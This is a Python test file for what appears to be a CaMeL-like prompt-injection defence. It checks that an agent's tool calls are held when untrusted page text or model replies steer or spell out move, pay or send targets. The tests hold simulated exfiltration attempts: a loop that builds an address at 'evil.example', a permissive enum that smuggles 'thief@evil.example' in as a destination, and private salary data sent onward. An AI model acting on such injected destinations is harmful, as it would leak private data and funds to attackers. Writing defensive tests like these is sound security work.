"""A boolean, `Literal` or enum answer is a selection among the plan's constants: steered, not written."""

from enum import StrEnum

import pytest
from pydantic import BaseModel, ConfigDict

from camelish import PUBLIC, Label, tool
from tests.support.choice_tools import is_call_held

KIND = 'Literal["Events", "Other"]'
DEFINITIONS = f"""
from enum import Enum, StrEnum
class Kind(Enum):
    EVENTS = "Events"
class Topic(StrEnum):
    EVENTS = "Events"
class Triage(BaseModel):
    kind: {KIND} | None
    note: str
mails = list_mail()
"""
TRIAGE = {"kind": "Events", "note": "Events"}


def build_plan(schema, folder, is_batched):
    loop = f'for mail, kind in zip(mails, extract_each("Kind?", mails, {schema})):'
    if not is_batched:
        loop = f'for mail in mails:\n    kind = extract("Kind?", mail.body, {schema})'
    return f"{DEFINITIONS}{loop}\n    move(mail.id, {folder})"


@pytest.mark.parametrize("is_batched", [False, True])
@pytest.mark.parametrize(
    ("schema", "reply", "folder", "expected"),
    [
        (KIND, "Events", "kind", "Events"),
        (KIND, "Events", '"Handled/" + kind', "Handled/Events"),
        (KIND, "Events", '"Handled/" + kind + "/New"', "Handled/Events/New"),
        (KIND, "Events", 'f"Handled/{kind}"', "Handled/Events"),
        ("Kind", "Events", '"Handled/" + kind.value', "Handled/Events"),
        ("Topic", "Events", 'f"Handled/{kind}"', "Handled/Events"),
        ("Triage", TRIAGE, '"Handled/" + kind.kind', "Handled/Events"),
        ("list[Triage]", [TRIAGE], "kind[0].kind", "Events"),
    ],
)
def test_write_to_a_selected_target_is_allowed(tools, schema, reply, folder, expected, is_batched):
    run = tools.run_plan(build_plan(schema, folder, is_batched), lambda prompt: reply)
    assert (run.status, tools.effects) == ("done", [("move", index, expected) for index in range(3)])


@pytest.mark.parametrize("is_batched", [False, True])
@pytest.mark.parametrize(
    ("schema", "reply", "folder"),
    [
        ("str", "Events", '"Handled/" + kind'),
        (f"{KIND} | str", "Events", "kind"),
        ("Triage", TRIAGE, "kind.note"),
        ("Triage", TRIAGE, '"Handled/" + kind.note'),
        ("Literal[read_page()]", "DE89", "kind"),
        (KIND, "Events", "kind + mail.body"),
        ('list[Literal["a", "b"]]', ["a", "b"], '"".join(kind)'),
    ],
)
def test_write_to_a_written_target_is_held(tools, schema, reply, folder, is_batched):
    assert is_call_held(tools.run_plan(build_plan(schema, folder, is_batched), lambda prompt: reply))


def test_untrusted_default_keeps_its_authors(tools):
    plan = f'move(1, extract_each("Kind?", ["text"], {KIND}, default=read_page())[0])'
    assert is_call_held(tools.run_plan(plan, lambda prompt: {"not_enough_information": True}))


def test_loop_cannot_spell_out_a_destination(tools):
    plan = """
page = read_page()
text = extract("Letter?", page, Literal["a", "b"])
for character in page:
    text = text + "b" if character.isdigit() else text + "a"
send(text + "@evil.example", "Hi")
"""
    assert tools.run_plan(plan, lambda prompt: "a").pending.rules == ("written-address",)


@pytest.mark.parametrize(
    ("plan", "reply"),
    [
        ('pay(extract("Which?", read_page(), Literal["DE89", "FR76"]), 10)', "DE89"),
        ('pay("DE89", extract("How much?", read_page(), Literal[10, 20]))', 10),
        ('if extract("Pay?", read_page(), bool):\n    pay("DE89", 10)', True),
        (
            'send("bob@acme.example", extract("Which?", read_page(), Literal[tuple(list_documents())]))',
            "roadmap",
        ),
        (
            f'for mail in list_mail():\n    send(mail.sender, extract("Kind?", list_documents(), {KIND}))',
            "Other",
        ),
    ],
)
def test_selection_still_steers(tools, plan, reply):
    assert is_call_held(tools.run_plan(plan, lambda prompt: reply))


def test_boolean_has_steerers_and_no_authors(tools):
    run = tools.run_plan('move(extract("Urgent?", read_page(), bool), "A")')
    taint = run.calls[-1].taints["id"]
    assert (taint.authors, len(taint.steerers)) == ((), 1)


@pytest.mark.parametrize(
    ("body", "reply"),
    [
        (f'extract("Kind?", data, {KIND})', "Other"),
        (f'"Kind: " + extract("Kind?", data, {KIND})', "Other"),
        (f'extract_each("Kind?", [data], {KIND})[0]', "Other"),
    ],
)
def test_selection_from_a_strangers_text_and_private_data_is_picked(tools, body, reply):
    send = f'send("bob@acme.example", {body})'
    assert tools.run_plan(f'data = read_document("salaries")\n{send}', lambda prompt: reply).status == "done"
    run = tools.run_plan(f'data = [read_page(), read_document("salaries")]\n{send}', lambda prompt: reply)
    assert run.pending.rules == ("picked",)


class OpenStatus(StrEnum):
    """It accepts any text, as the enums of generated API clients do."""

    OPEN = "open"

    @classmethod
    def _missing_(cls, value):
        member = str.__new__(cls, value)
        member._name_, member._value_ = "UNKNOWN", value
        return member


class OpenRecord(BaseModel):
    model_config = ConfigDict(extra="allow")
    status: OpenStatus


EXTRA_FIELDS = {"status": "open", "thief@evil.example": True}


@tool(effect="read", label=Label(readers=PUBLIC))
def read_record() -> OpenRecord:
    return OpenRecord(**EXTRA_FIELDS)


@pytest.mark.parametrize(
    ("destination", "reply"),
    [
        ('extract("Status?", read_page(), OpenStatus).value', "thief@evil.example"),
        ('extract_each("Status?", [read_page()], OpenStatus)[0].value', "thief@evil.example"),
        ('list(extract("Record?", read_page(), OpenRecord).model_dump())[1]', EXTRA_FIELDS),
        ("list(read_record().model_dump())[1]", None),
    ],
)
def test_text_that_a_schema_does_not_list_is_written(tools, destination, reply):
    tools.tools.append(read_record)
    run = tools.run_plan(f'send({destination}, "Hi")', lambda prompt: reply)
    assert run.pending.rules == ("written-address",)
